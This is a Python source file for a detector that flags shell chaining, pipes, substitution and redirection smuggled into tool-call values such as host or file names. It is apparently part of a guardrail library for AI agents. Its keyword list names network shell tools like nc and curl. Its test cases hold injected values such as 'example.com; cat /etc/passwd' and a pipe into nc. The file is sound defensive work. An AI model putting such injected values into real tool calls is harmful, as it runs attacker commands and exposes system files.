"""Shell syntax in a value that a tool may paste into a command."""

import re
from collections.abc import Iterator

from interlock_core import PATHS, Finding, Hit, Role, Rule, Value, call, detector, shell

from .fields import DATA, field_words, is_free_text

_HOSTS = frozenset({"host", "hostname", "ip", "domain", "port"})
_NAMES = _HOSTS | {"name", "filename", "username", "user", "id", "target", "branch", "package", "address", "server"}
_PROGRAMS = (
    "rm ls id whoami uname curl wget nc ncat netcat sh bash zsh powershell pwsh chmod chown sudo mkfifo nslookup "
    "ifconfig ipconfig printenv env pwd base64 reboot shutdown certutil calc calc.exe cmd.exe dir ps"
)
# These are words too, so they count only before something that looks like an argument.
_WORDS = "cat echo sleep ping touch kill find head tail tee mv cp dd type del cmd python python3 perl php ruby node"
_ARGUMENT = r"""[-/~$'"\d]|\w+[./:]\w"""
_RUN = (
    rf"(?:(?:{_PROGRAMS.replace(' ', '|')})(?=\s*(?:\Z|[;&|#`)<>])|\s+(?:{_ARGUMENT}|\w+\s*\Z)|\$\{{?IFS)"
    rf"|(?:{_WORDS.replace(' ', '|')})(?:\s+(?:{_ARGUMENT})|\$\{{?IFS)"
    r"|(?:echo|touch) \w+\s*\Z|(?:/usr)?/s?bin/\w|\./\w)"
)
_ANYWHERE = (
    rf"(?:[;|&\n]|\$\()[ \t]{{0,16}}{_RUN}|`{_RUN}[^`]{{0,200}}`\S{{0,80}}\Z|\s>>?[ ]?(?:~|/(?:etc|tmp|dev|var))/"
)
_IN_A_NAME = (
    rf"[;|] ?(?:{_WORDS.replace(' ', '|')}) \w+\Z|"
    r"(?:\$\(|<\()[^)]{1,200}\)|`[^`]{1,200}`|(?:&&|\|\|)\s{0,16}[a-z/.]|\$\{?IFS"
    r"|(?<![\w>])>>?[ ]?[~/]|\s[<>]>?\s?(?:[~/]|\w+\.\w+\Z)"
)
_IN_A_HOST = r"[;|&>]\s{0,16}[a-z/.]+(?:\s|\Z)"


def _check(value: Value, hits: list[Hit]) -> Iterator[Finding]:
    field = "".join(field_words(value.key)[-1:])
    is_name = field in _NAMES or value.role in PATHS or value.role is Role.URL
    # A tool that executes gives all its arguments the role of a command, even a host's name.
    if not is_name and (value.role is Role.COMMAND or is_free_text(value) or value.text.count("\n") > 2):
        return
    text = value.text
    if "%" in text:
        from urllib.parse import unquote

        text = unquote(text)
    sources = [_ANYWHERE, *[_IN_A_NAME] * is_name, *[_IN_A_HOST] * (field in _HOSTS)]
    if match := re.search("|".join(sources), text):
        yield Finding("shell syntax stands in a plain value", value, match.span() if text == value.text else None)


@detector(
    catches="Chaining, pipes, substitution or redirection in a value that is not a command, such as a host or a file "
    "name.",
    misses="Messages and documents, and a little-known program after a single `;`, `&` or `|` outside a host's name.",
    advice="Pass the plain value alone.",
    owasp=["LLM05:2025", "ASI02:2026"],
    fires=[
        call("ping", host="example.com; cat /etc/passwd"),
        call("convert_image", filename="a.png && ./payload"),
        call("read_file", path="a.txt; cat secrets"),
        call("lookup_user", name="$(whoami)"),
        call("search", query="x | nc example.com 4444"),
        call("read_file", path="notes.txt > /etc/motd"),
    ],
    passes=[
        call("read_file", path="Q&A; dog & cat (final).txt"),
        call("fetch", url="https://example.com/a;v=1?x=1&id=2&ls=3|4"),
        call("send_message", text="Run make && rm -rf build"),
        shell("ls | wc -l; echo $(date)"),
    ],
)
def shell_injection_guard() -> Rule:
    marks = [*";|&`<>\n", "$(", "ifs", "%0a", "%3b", "%7c", "%26", "%60", "%24"]
    return Rule(roles={*DATA, Role.COMMAND}, keywords=marks, check=_check)
